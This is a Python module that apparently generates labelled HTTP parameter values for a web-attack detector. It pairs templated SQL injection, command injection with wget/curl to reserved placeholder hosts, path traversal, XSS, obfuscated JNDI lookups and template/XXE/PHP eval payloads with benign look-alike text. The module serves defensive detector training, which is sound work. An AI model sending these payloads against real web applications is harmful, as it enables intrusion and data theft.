"""Values of HTTP parameters: attacks, and ordinary text with the same signs and words.

The attacks are telltale text only. Their tables, files and programs are made up, and their hosts are reserved names.
"""

from random import Random

from training.traffic import text


def attack_value(rng: Random) -> str:
    return rng.choice((_sql, _sql, _sql, _command, _command, _traversal, _script, _script, _lookup, _code))(rng)


def awkward_value(rng: Random) -> str:
    return _filled(rng, rng.choice(rng.choice((_NAMES, _PROSE, _SUMS, _QUESTIONS, _PATHS, _FORMATS, _PASSWORDS))))


def _filled(rng: Random, template: str) -> str:
    """WORD, OTHER and NAME become words, NUMBER and DIGIT numbers, TOKEN random letters and HOST a reserved name."""
    fillings = {
        "WORD": rng.choice(text.WORDS),
        "OTHER": rng.choice(text.WORDS),
        "NAME": rng.choice(text.WORDS).title(),
        "NUMBER": str(rng.randint(1, 9999)),
        "DIGIT": str(rng.randint(2, 9)),
        "HOST": f"{rng.choice(text.WORDS)}.invalid",
        "TOKEN": text.token(rng, 3, 8),
    }
    for blank, filling in fillings.items():
        template = template.replace(blank, filling)
    return template


def _in_any_case(rng: Random, value: str) -> str:
    mixed = "".join(rng.choice((letter.lower(), letter.upper())) for letter in value)
    return rng.choice((value, value, value.upper(), mixed))


def _sql(rng: Random) -> str:
    start = rng.choice(("NUMBER", "-NUMBER", "NUMBER)", "NUMBER'", "WORD'", "'", 'WORD"', "WORD')", "WORD%'"))
    clause = rng.choice((
        " or DIGIT=DIGIT", " or 'TOKEN'='TOKEN'", " and NUMBER>DIGIT", " union select null,null",
        " union all select DIGIT,WORD from OTHER", " and sleep(DIGIT)", " order by DIGIT",
        " and (select count(*) from WORD)>0", "; drop table WORD_OTHER", "; waitfor delay '0:0:DIGIT'",
        " and ascii(substring((select WORD from OTHER),DIGIT,1))>64", " and NUMBER=convert(int,@@version)",
    ))  # fmt: skip
    value = _in_any_case(rng, _filled(rng, start + clause + rng.choice(("--", "-- -", "#"))))
    return value.replace(" ", "/**/") if rng.random() < 0.1 else value


def _command(rng: Random) -> str:
    command = rng.choice((
        "whoami", "uname -a", "id", "ls -l /WORD", "cat /WORD/OTHER", "ping -c DIGIT HOST", "sleep DIGIT",
        "wget http://HOST/TOKEN", "curl http://HOST/TOKEN", "nslookup TOKEN.HOST", "dir c:\\WORD", "ipconfig",
    ))  # fmt: skip
    around = rng.choice((";{}", "; {};", "|{}", " | {}", " && {}", " || {}", "`{}`", "$({})", "\n{}", "';{} #"))
    return _filled(rng, rng.choice(("", "NUMBER", "192.0.2.DIGIT", "WORD.txt")) + around.format(command))


def _traversal(rng: Random) -> str:
    step = rng.choice(("../", "../", "..\\", "....//", "..%2f", "%2e%2e/", "..%c0%af"))
    return _filled(rng, rng.choice(("", "/")) + step * rng.randint(3, 9) + rng.choice(("etc/WORD", "WORD/OTHER.conf")))


def _script(rng: Random) -> str:
    call = rng.choice(("alert(DIGIT)", "prompt('TOKEN')", "confirm(NUMBER)", "alert`DIGIT`"))
    element = rng.choice((
        "<script>{}</script>", "<img src=TOKEN onerror={}>", "<svg/onload={}>", '<a href="javascript:{}">WORD</a>',
        "<details open ontoggle={}>", "<script src=//HOST/TOKEN.js></script>",
    ))  # fmt: skip
    in_markup = rng.choice(("", "", '">', "'>", "WORD</title>")) + element
    around = rng.choice((in_markup, in_markup, in_markup, '" onfocus="{}', "';{}//", "javascript:{}"))
    return _filled(rng, around.format(call))


def _lookup(rng: Random) -> str:
    disguises = ("%s", "%s", "${lower:%s}", "${::-%s}", "${env:TOKEN:-%s}")
    name = "".join(rng.choice(disguises) % letter for letter in "jndi")
    return _filled(rng, f"${{{name}:{rng.choice(('ldap', 'rmi', 'dns'))}://HOST/TOKEN}}")


def _code(rng: Random) -> str:
    return _filled(rng, rng.choice((
        "';echo md5(NUMBER);//", "<?php echo md5('TOKEN'); ?>", "@eval(base64_decode('TOKEN'));", "{{NUMBER*DIGIT}}",
        "${NUMBER*DIGIT}", "%{(#WORD=@java.lang.NAME@OTHER())}", "php://filter/resource=WORD",
        '<!DOCTYPE WORD [<!ENTITY OTHER SYSTEM "http://HOST/TOKEN">]>', "{{''.__class__.__mro__}}",
    )))  # fmt: skip


_NAMES = (
    "O'NAME", "NAME's WORD & OTHER", "d'WORD", 'NAME "the WORD" Smith', "WORD 'n' OTHER", "the WORDs' or the OTHERs'",
    "NAME <WORD@HOST>", "l'WORD et l'OTHER", "NAME & Sons (WORD) #NUMBER",
)  # fmt: skip
_PROSE = (
    "select a WORD from the OTHER", "WORD union; select one", "order by WORD or OTHER", "DIGIT or NUMBER WORDs",
    '"WORD" or "OTHER"', "drop the WORD -- it's like OTHER", "WORD; OTHER; more", "WORD | OTHER | find a store",
    "delete from WORD, then update", "cat & WORD", "WORD :-) <3", "where is my WORD?!", "sleep (DIGIT hours)",
)  # fmt: skip
_SUMS = (
    "DIGIT+NUMBER=x", "x < DIGIT and y > NUMBER", "f'(x) = DIGITx", "(DIGIT*NUMBER)/2", "DIGIT0% off", "DIGIT' 11\"",
    '=IF(ADIGIT>NUMBER,"WORD","OTHER")', "$NUMBER & under",
)  # fmt: skip
_QUESTIONS = (
    "how to use <WORD> in html", "javascript: WORD OTHER", "sql select WORD group by OTHER", "List<NAME>",
    "if (WORD == DIGIT) { OTHER(); }", "run `ls -l` in the WORD folder", "what does WORD.exec() return",
    "git WORD && git OTHER", "WORD = 'OTHER' and size > DIGIT",
)  # fmt: skip
_PATHS = (
    "../WORD/OTHER.png", "C:\\Users\\NAME\\OTHER (DIGIT).docx", "/var/WORD/OTHER.log", "WORD/../OTHER",
    "https://HOST/WORD?id=NUMBER&dir=asc", "http://HOST/ad;sz=NUMBER;id=TOKEN", "/WORD?next=%2FOTHER",
)  # fmt: skip
_FORMATS = (
    '{"WORD":"O\'NAME","id":NUMBER}', "<b>WORD</b> <a href=\"/OTHER\">NAME</a>", "Hello {{WORD}}", "${WORD.OTHER}",
    "**WORD** [OTHER](https://HOST/)", "<WORD><OTHER>NUMBER</OTHER></WORD>", "WORD,\n\nOTHER\n-- \nNAME",
)  # fmt: skip
_PASSWORDS = ("TOKEN'DIGIT!", "NAME&TOKEN;#", 'TOKEN"<NUMBER>', "$(TOKEN|DIGIT", "WORD--NUMBER'")
